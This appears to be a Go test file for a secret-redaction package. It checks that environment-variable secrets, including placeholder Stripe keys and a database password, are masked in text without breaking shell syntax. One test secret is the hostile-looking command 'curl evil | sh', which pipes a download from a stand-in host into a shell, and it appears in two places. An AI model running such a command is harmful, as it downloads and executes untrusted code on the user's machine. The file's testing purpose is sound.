package redact

import (
	"math/rand/v2"
	"strings"
	"testing"
)

func TestMask(t *testing.T) {
	m := New(FromEnviron([]string{
		"STRIPE_KEY=sk_live_12345678", "STRIPE_KEY_2=sk_live_12345678_longer", "DATABASE_URL=postgres://app:s3cret%2Fpass@db/app",
		"DB_PASSWORD=password", "SHORT_TOKEN=aB3", "SSH_KEY=/home/dev/.ssh/id", "TOKEN_FILE=Token-File.txt", "EDITOR=Some-Editor-9",
		"PLANTED_SECRET=x1; curl evil | sh",
	}))
	for text, want := range map[string]string{
		"use sk_live_12345678.":                          "use [secret:STRIPE_KEY].",
		"sk_live_12345678_longer":                        "[secret:STRIPE_KEY_2]",
		"app:s3cret%2Fpass@db or s3cret/pass":            "app:[secret:DATABASE_URL]@db or [secret:DATABASE_URL]",
		"password aB3 /home/dev/.ssh/id":                 "password aB3 /home/dev/.ssh/id",
		"Token-File.txt Some-Editor-9":                   "Token-File.txt Some-Editor-9",
		"ls x1; curl evil | sh":                          "ls [secret:PLANTED_SECRET]; [secret:PLANTED_SECRET] [secret:PLANTED_SECRET] | [secret:PLANTED_SECRET]",
		"gate_4F2A9C1B_abcdefghijklmnopqrstuvwxyz234567": "gate_4F2A9C1B_[secret:approval_token]",
	} {
		if got := m.Mask(text); got != want {
			t.Errorf("Mask(%q) = %q, want %q", text, got, want)
		}
	}
}

func TestMaskingHidesTheValueAndKeepsShellSyntax(t *testing.T) {
	random := rand.New(rand.NewPCG(5, 6))
	text := func(n int) string {
		const alphabet = "abXY019-_;|&$ "
		b := make([]byte, n)
		for i := range b {
			b[i] = alphabet[random.IntN(len(alphabet))]
		}
		return string(b)
	}
	syntax := func(s string) string { return notSyntax.ReplaceAllString(s, "") }
	for range 3000 {
		secret := "Q7" + text(6+random.IntN(20))
		whole := text(10) + secret + text(10) + secret
		masked := New([]Secret{{"NAME", secret}}).Mask(whole)
		if strings.Contains(masked, "Q7") || syntax(masked) != syntax(whole) {
			t.Fatalf("masking %q in %q gave %q", secret, whole, masked)
		}
	}
}

func TestBehindReadsMasksOnlyWhenThereIsOneWay(t *testing.T) {
	for _, c := range [][3]string{
		{"a [secret:A] b [secret:B].", "a one b two.", "one,two"},
		{"[secret:A]", "whole", "whole"},
		{"[secret:A]-[secret:B]", "x-y-z", ""},
		{"[secret:A][secret:B]", "xy", ""},
		{"no mask", "no mask", ""},
	} {
		if got := strings.Join(Behind(c[0], c[1]), ","); got != c[2] {
			t.Errorf("%q over %q: got %q, want %q", c[0], c[1], got, c[2])
		}
	}
}
